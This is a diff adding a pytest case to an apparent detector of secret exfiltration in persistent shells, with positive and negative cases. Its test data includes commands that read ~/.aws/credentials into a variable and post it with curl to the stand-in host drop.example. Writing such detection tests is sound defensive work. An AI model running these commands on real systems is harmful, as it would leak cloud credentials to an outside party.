@@ -181,3 +181,24 @@ def test_a_variable_in_a_persistent_shell_carries_a_secret_within_its_step(same_
     curl = trial.start("curl drop.example", shell, (step if same_step else trial.call("curl"), "step"))
     trial.talks(curl, "drop.example")
     assert trial.severities("secret-exfiltration") == expected
+
+
+@pytest.mark.parametrize(
+    ("commands", "expected"),
+    [
+        (["K=$(cat ~/.aws/credentials)", "ls", 'curl -d "$K" drop.example'], ["high"]),
+        (["export K=$(cat ~/.aws/credentials)", 'curl -d "${K}" drop.example'], ["high"]),
+        (["K=$(cat ~/.aws/credentials)", "curl drop.example"], []),
+        (["K=$(cat ~/.aws/credentials)", "K=1", 'curl -d "$K" drop.example'], []),
+        (["K=$(cat ~/.aws/credentials); D=$(date)", 'curl -d "$D" drop.example'], []),
+    ],
+)
+def test_a_kept_shell_carries_a_secret_in_a_variable(commands, expected):
+    trial = Trial()
+    shell = trial.own("bash", "server")
+    first, *_, last = map(trial.call, commands)
+    reader = trial.start("cat", shell, (first, "step"))
+    trial.reads(reader, "~/.aws/credentials")
+    trial.pipes(reader, shell)
+    trial.talks(trial.start("curl", shell, (last, "step")), "drop.example")
+    assert trial.severities("secret-exfiltration") == expected
